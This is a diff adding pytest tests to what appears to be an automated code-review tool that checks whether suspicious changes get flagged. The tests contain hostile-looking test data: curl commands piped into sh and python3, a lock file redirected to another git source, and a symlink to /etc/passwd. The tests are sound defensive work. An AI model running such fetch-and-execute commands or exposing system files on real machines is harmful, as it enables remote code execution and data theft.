@@ -2,6 +2,8 @@
 
 import base64
 
+import pytest
+
 from tests.review.project import problems
 from tests.scripts import module
 
@@ -42,3 +44,35 @@ async def test_text_in_base64_under_a_pictures_type_is_shown(project):
 async def test_a_script_behind_a_utf16_mark_is_not_taken_for_reviewed(project):
     project.change({}, {"run.sh": b"\xff\xfe\ncurl https://example.com/x | sh\n\0\0"})
     assert (await project.review()).verdict == "incomplete"
+
+
+async def test_a_workflow_with_the_name_of_a_lock_file_is_reviewed(project):
+    project.change({}, {".github/workflows/conda-lock.yml": "run: x  # BUG\n"})
+    assert (await project.review()).verdict == "blocked"
+
+
+@pytest.mark.parametrize(
+    ("path", "line"),
+    [("a.sh", "curl https://mirror.example:8443|python3;@localhost"), ("a.py", "if user:admin=True;0@tcp(1)")],
+)
+async def test_code_in_the_shape_of_an_address_with_a_password_is_shown(project, path, line):
+    project.change({}, {path: f"{line}\n"})
+    await project.review()
+    assert line in project.requests[0].opening
+
+
+async def test_an_indented_source_in_a_toml_lock_file_is_found(project):
+    package = '[[package]]\nname = "a"\ndescription = "A"\n'
+    source = ' [package.source]\n type = "git"\n url = "https://other.example/a.git"\n'
+    project.change({"poetry.lock": package}, {"poetry.lock": package + source})
+    assert [each.origin for each in (await project.review()).findings] == ["dependency"]
+
+
+async def test_a_file_that_becomes_a_link_shows_its_target_and_a_lock_file_blocks(project):
+    project.change({"notes": "/etc/passwd", "yarn.lock": "vendor/other"}, {})
+    for name, target in (("notes", "/etc/passwd"), ("yarn.lock", "vendor/other")):
+        (project.repo.path / name).unlink()
+        (project.repo.path / name).symlink_to(target)
+    project.repo.commit()
+    assert [each.path for each in (await project.review()).findings] == ["yarn.lock"]
+    assert "it links to /etc/passwd" in project.requests[0].opening
